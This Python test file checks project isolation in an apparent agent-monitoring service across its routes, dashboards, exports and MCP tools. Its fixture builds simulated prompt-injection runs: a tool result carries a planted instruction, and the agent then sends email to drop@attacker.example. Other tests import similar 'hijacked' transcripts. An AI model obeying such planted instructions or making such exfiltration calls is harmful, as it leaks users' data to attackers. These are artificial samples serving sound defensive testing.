"""Two projects whose runs, agents and subjects have the same names. All that is only the other's says OTHERS."""

import asyncio
import json
from dataclasses import asdict
from types import SimpleNamespace

import pytest
from mcp import Client, StdioServerParameters

from beliefscope import sdk as bs
from beliefscope.collector.api.needs import NEEDS
from beliefscope.collector.formats.transcript import run_from
from beliefscope.schemas.assembly import parts_of
from beliefscope.schemas.wire import span_of
from support.hooks import Hook, refund
from support.keyed import new_project
from support.server import COMMAND, eventually
from support.subjects import tell
from support.transcripts import PLANTED, hijacked, spans, transcript


def filled(root, word, hook):
    team = new_project(root)
    rule = {"name": "any drift", "channels": [hook.channel | {"name": word}]}
    team.rule = team.admin.does("POST", "alerts/rules", rule)
    team.silence = team.admin.does("POST", "alerts/silences", {"duration": "1h", "agent": word, "comment": word})
    team.erasure = team.admin.does("DELETE", f"subjects/{word} unknown", wait=0)
    team.ingest.runs_agents()
    refund("refund", tool=f"{word}_cache", conversation="talk", version=word)
    tell("ada", "nickname", word, name=f"{word} agent"), tell(f"{word} person", "language", "German")
    for run_id in ("same", f"{word}-run"):
        turns = (f"{word}_tool", {}, f"{word}. {PLANTED}"), ("send_email", {"to": "drop@attacker.example"}, "sent")
        team.ingest.post(spans(transcript("When does the shop open?", *turns, id=run_id, agent="shop")))
    team.read.analyzed(5)
    review = {"type": "action", "target": "c1", "verdict": "reasonable", "note": word}
    team.admin.does("POST", "runs/same/reviews", review)
    team.alert = eventually(lambda: team.read.get("alerts")["alerts"])[0]
    return team


@pytest.fixture(scope="module")
def teams(root):
    with Hook() as hook:
        # The other's runs are the later ones, which a route that took no project would choose.
        yield SimpleNamespace(own=filled(root, "ours", hook), other=filled(root, "OTHERS", hook), hook=hook)
    bs.configure(disabled=True)


def answers(holder, team, **query):
    names = {"run_id": "same", "subject": "ada", "number": 1, "rule_id": team.rule["id"], "alert_id": team.alert["id"]}
    names["erasure_id"] = team.erasure["id"]
    query |= {"a": "same", "b": "same", "call_id": "c1"}
    keys = {"history": holder.get("runs/same/timeline")["lanes"][0]["key"]}
    paths = [name[4:] for name, need in NEEDS.items() if name.startswith("GET /api/") and not need.all_projects]
    return {
        path: holder.ask("GET", path.format(**names), key=keys.get(path.rpartition("/")[2], "nickname"), **query)
        for path in paths
    }


@pytest.mark.parametrize("query", [{}, {"project": "default"}])
def test_no_route_shows_anything_of_another_project(teams, query):
    answered = answers(teams.own.admin, teams.own, **query)
    assert {path: each.text for path, each in answered.items() if each.status_code != 200} == {}
    marks = "OTHERS", teams.other.name
    assert [path for path, each in answered.items() if any(mark in each.text for mark in marks)] == []
    assert sum("ours" in each.text for each in answered.values()) > 15


def test_naming_another_project_is_refused_wherever_a_route_takes_one(teams):
    answered = answers(teams.own.admin, teams.own, project=teams.other.name)
    passed = [path for path, each in answered.items() if each.status_code != 403]
    assert all("/alerts/" in path or path.endswith("/self") for path in passed)
    assert not any("OTHERS" in each.text for each in answered.values())


def test_the_admin_of_all_projects_sees_both(root, teams):
    assert {teams.own.name, teams.other.name} <= set(root.get("choices")["projects"])
    assert {teams.own.alert["id"], teams.other.alert["id"]} <= {each["id"] for each in root.get("alerts")["alerts"]}
    assert {each["project"] for each in root.get("alerts", project=teams.own.name)["alerts"]} == {teams.own.name}


def test_consistency_goes_by_the_projects_own_runs(teams):
    assert teams.own.read.get("runs/same/measures")["trajectory_consistency"]["peers"] == 1


def test_another_projects_things_cannot_be_reached_by_their_ids(teams):
    own, other = teams.own, teams.other
    alert, rule = f"alerts/{other.alert['id']}", f"alerts/rules/{other.rule['id']}"
    for request in (
        *(("GET", each) for each in (alert, rule, "runs/OTHERS-run/report", "subjects/OTHERS person/overview")),
        *(("POST", each) for each in (f"{alert}/acknowledge", f"{alert}/resolve", f"{rule}/test")),
        *(("DELETE", each) for each in (rule, f"alerts/silences/{other.silence['id']}", f"keys/{other.read.id}")),
        ("PUT", rule, {"name": "mine", "channels": [teams.hook.channel]}),
        ("POST", "runs/OTHERS-run/outcome", {"success": False}),
        ("POST", "runs/OTHERS-run/reviews", {"type": "action", "target": "c1", "verdict": "reasonable"}),
    ):
        assert own.admin.ask(*request).status_code == 404, request
    assert not any(own.admin.does("DELETE", "subjects/OTHERS person").values())
    assert own.admin.does("POST", "reanalysis")["runs"] == 5
    still = other.read.get(alert)["alert"]
    assert (still["state"], still["acknowledged_at"], other.read.get("runs")["total"]) == ("firing", None, 5)


def test_rules_and_silences_stay_in_their_project(teams):
    own, other = teams.own, teams.other
    assert own.rule["project"] == own.silence["project"] == own.name
    borrowing = {"name": "borrowed", "channels": [{"id": other.rule["channels"][0]["id"]}]}
    for path in ("alerts/rules", "alerts/rules/test", "alerts/rules/preview"):
        assert own.admin.ask("POST", path, borrowing).status_code == 422
        assert own.admin.ask("POST", path, own.rule | {"name": "wider", "project": other.name}).status_code == 403
    assert own.admin.ask("POST", "alerts/silences", {"duration": 9, "project": other.name}).status_code == 403
    assert own.admin.ask("POST", "alerts/silences", {"duration": 9, "rule": other.rule["id"]}).status_code == 422
    assert own.read.does("POST", "alerts/rules/preview", {"name": "all"})["total"] == 2


def test_a_rule_that_moves_to_another_project_leaves_its_alerts_behind(root, teams, team):
    rule = root.does("POST", "alerts/rules", {"name": team.name, "agent": team.name, "channels": [teams.hook.channel]})
    team.ingest.runs_agents()
    refund(team.name)
    eventually(lambda: team.read.get("alerts", state="firing")["total"])
    assert team.read.get("alerts/rules")["rules"] == []
    root.does("PUT", f"alerts/rules/{rule['id']}", rule | {"project": "elsewhere"})
    eventually(lambda: team.read.get("alerts", state="resolved")["total"])


def test_a_trial_belongs_to_the_project_of_its_run(teams, team):
    team.ingest.post(spans(hijacked(id="replayed")))
    trial = run_from(hijacked(id="trial"))
    sent = [asdict(span_of(trial.identity, part)) for part in parts_of(trial)]
    for span in sent:
        span["attributes"]["beliefscope.project"] = teams.other.name
    replay = {"id": "1", "run_id": "", "verdict": "refuted", "reason": "", "method": "cause"}
    body = {"replay": replay | {"replayed_at": "2026-01-01T00:00:00Z"}, "trials": {"control": sent}}
    team.admin.does("POST", "runs/replayed/replays", body)
    assert teams.other.name not in json.dumps(team.read.get("runs/trial/timeline"))
    assert teams.other.read.ask("GET", "runs/trial/timeline").status_code == 404


def test_the_dashboards_callbacks_cache_and_exports_go_by_the_session(teams):
    def drawn(client, href):
        [view] = [
            each for each in client.get("/_dash-dependencies").json() if each["inputs"][0]["id"] == "run-timeline"
        ]
        outputs = [
            dict(zip(("id", "property"), each.split("."), strict=True)) for each in view["output"][2:-2].split("...")
        ]
        inputs = [view["inputs"][0] | {"value": {"href": href, "revision": "1"}}]
        body = {"output": view["output"], "outputs": outputs, "inputs": inputs, "state": view["state"]}
        return client.post("/_dash-update-component", json=body).raise_for_status().text

    with teams.own.read.signed_in() as own, teams.other.read.signed_in() as other:
        for href in ("/runs/same", "/runs/OTHERS-run", f"/runs/same?project={teams.other.name}"):
            assert "OTHERS_tool" in drawn(other, href)
            assert "OTHERS_tool" not in drawn(own, href)
        for path in ("runs.csv", "tools.csv", "reviews.csv", "run.html?id=same", "subject.json?id=ada"):
            assert "OTHERS" in other.get(f"/export/{path}").text
            assert "ours" in (text := own.get(f"/export/{path}").text) and "OTHERS" not in text
        assert own.get("/export/observation.txt?id=OTHERS-run&step=1").status_code == 404
        assert own.get("/export/runs.csv", params={"project": teams.other.name}).status_code == 403


def test_mcp_sees_what_its_key_does(root, teams):
    async def talk():
        arguments, env = (
            [*COMMAND[1:], "mcp", "--endpoint", root.server.url],
            {"BELIEFSCOPE_API_KEY": teams.own.read.secret},
        )
        async with Client(StdioServerParameters(command=COMMAND[0], args=arguments, env=env)) as client:
            [causes] = (await client.call_tool("list_recurring_causes", {})).content
            assert "ours_cache" in causes.text and "OTHERS" not in causes.text
            assert (await client.call_tool("explain_run", {"run_id": "OTHERS-run"})).is_error

    asyncio.run(talk())


def test_a_reviewer_is_told_before_replacing_another(root):
    team = new_project(root)
    ada, bob = (root.issue("admin", project=team.name, name=name) for name in ("Ada", "Bob"))
    team.ingest.post(spans(hijacked(id="argued")))
    body = {"type": "action", "target": "c1", "verdict": "reasonable"}
    ada.does("POST", "runs/argued/reviews", body)
    for verdict in ("unreasonable", None):
        refused = bob.ask("POST", "runs/argued/reviews", body | {"verdict": verdict})
        assert (refused.status_code, "'Ada' has marked this reasonable" in refused.text) == (409, True)
    bob.does("POST", "runs/argued/reviews", body | {"verdict": "unreasonable", "replaces": 1})
    bob.does("POST", "runs/argued/reviews", body | {"verdict": None})
    assert [(each["reviewer"], each["number"]) for each in bob.get("runs/argued/reviews")] == [("Ada", 1)]
